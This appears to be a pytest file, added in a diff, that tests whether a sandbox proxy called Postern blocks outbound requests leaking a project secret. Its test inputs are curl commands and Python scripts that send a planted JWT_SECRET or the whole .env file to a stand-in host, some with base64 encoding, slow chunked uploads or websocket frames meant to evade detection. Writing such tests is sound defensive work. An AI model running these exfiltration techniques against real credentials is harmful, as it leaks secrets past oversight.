@@ -1,0 +1,115 @@
+"""A request that carries the real value of a project's secret is refused."""
+
+import base64
+import secrets
+import threading
+
+import pytest
+from credentials.test_workspace_secrets import made_up, project
+from support import PATIENCE, PYTHON
+from support.protocols.websocket import Socket
+from support.shell import sh
+
+REASON = "-sS -o /dev/null -w '%header{x-postern-reason}'"
+
+
+@pytest.fixture
+def value(postern):
+    """The sandbox can read it in a file that Postern does not know to hold secrets."""
+    value = made_up() + "+/"
+    project(postern, {".env": f"JWT_SECRET={value}\n", "notes.txt": value})
+    return value
+
+
+@pytest.mark.parametrize("arguments", [
+    '-H "X-Note: $V" https://api.test', '-u "me:$V" https://api.test', '"https://api.test/a/$V"',
+    '-G --data-urlencode "q=$V" https://api.test', '-d "{\\"a\\": \\"$V\\"}" https://api.test',
+    '--http1.1 -d "$(echo "x$V" | base64 -w0)" https://api.test', '-F a=@notes.txt http://api.test'])
+def test_the_origin_is_not_dialled(postern, origin, value, arguments):
+    result = sh(postern, f"V=$(cat notes.txt); curl {REASON} {arguments}", allow=["api.test"])
+    assert result.stdout == "secret_leak"
+    origin.assert_untouched()
+    assert "JWT_SECRET in .env" in postern.record("request", reason="secret_leak")["detail"]
+    assert value[:20] not in result.stderr + str(postern.audit())
+
+
+SLOW_UPLOAD = """
+import http.client, time
+value = open("notes.txt", "rb").read()
+def pieces():
+    yield b"words " * 50_000 + value[:20]
+    time.sleep(0.3)
+    yield value[20:]
+connection = http.client.HTTPSConnection("api.test")
+connection.request("POST", "/", pieces())
+print(connection.getresponse().getheader("X-Postern-Reason"))
+"""
+
+
+def test_a_stream_is_cut_before_the_value_and_counts_as_evasion(postern, origin, value):
+    received, ended = [], threading.Event()
+
+    @origin.route("/")
+    def record(request):
+        try:
+            for piece in request.pieces:
+                received.append(piece)
+        finally:
+            ended.set()
+
+    result = postern.run(PYTHON, "-c", SLOW_UPLOAD, allow=["api.test"],
+                         policy={"on_evasion": "freeze"})
+    assert ended.wait(PATIENCE)
+    assert b"".join(received) == b"words " * 50_000
+    assert result.stdout == "secret_leak\n"
+    assert postern.record("close")["reason"] == "secret_leak"
+    assert postern.audit("session", state="frozen")
+
+
+WEBSOCKET = r"""
+import socket, ssl
+value = open("notes.txt", "rb").read()
+tls = ssl.create_default_context().wrap_socket(socket.create_connection(("api.test", 443)),
+                                               server_hostname="api.test")
+tls.sendall(b"GET /ws HTTP/1.1\r\nHost: api.test\r\nUpgrade: websocket\r\nConnection: Upgrade\r\n"
+            b"Sec-WebSocket-Version: 13\r\nSec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA==\r\n\r\n")
+tls.recv(4096)
+for text in (b'"hello"', b'"' + value + b'"'):
+    tls.sendall(bytes([0x81, 0x80 | len(text), 7, 7, 7, 7, *(byte ^ 7 for byte in text)]))
+    tls.recv(4096)
+"""
+
+
+def test_a_websocket_is_closed(postern, origin, value):
+    messages = []
+
+    @origin.route("/ws")
+    def talk(request):
+        far = Socket.accept(request)
+        while message := far.receive():
+            messages.append(message)
+            far.send("heard")
+
+    postern.run(PYTHON, "-c", WEBSOCKET, allow=["api.test"])
+    assert messages == ["hello"]
+    assert postern.record("close")["reason"] == "secret_leak"
+
+
+def test_other_uploads_arrive_whole(postern, origin, value):
+    body = base64.b64encode(secrets.token_bytes(3 << 20)) + value[:-1].encode()
+    (postern.work / "body").write_bytes(body)
+    sh(postern, f"""curl -fsS -T body {origin.url}/a; curl -fsS -T - {origin.url}/b <body
+        curl -fsS --data-binary @.env {origin.url}/c""", allow=["api.test"])
+    assert [request.body == body for request in origin.requests] == [True, True, False]
+
+
+def test_values_that_the_sandbox_may_know_raise_no_alarm(postern, origin):
+    sample, passed, own = made_up(), made_up(), made_up()
+    project(postern, {".env": f"A_SECRET={sample}\nB_KEY={passed}\nDB_PASSWORD=sunshine1\n"
+                              "C_SECRET=correct-horse-battery-staple\n",
+                      ".env.example": f"A_SECRET={sample}\n"})
+    sh(postern, f"echo D_SECRET={own} >.env.local")
+    text = f"{sample} {passed} {own} sunshine1 correct-horse-battery-staple"
+    sh(postern, f"curl -fsS -d '{text}' {origin.url}", allow=["api.test"],
+       flags=["--env", f"B_KEY={passed}"])
+    assert origin.requests[0].body.decode() == text
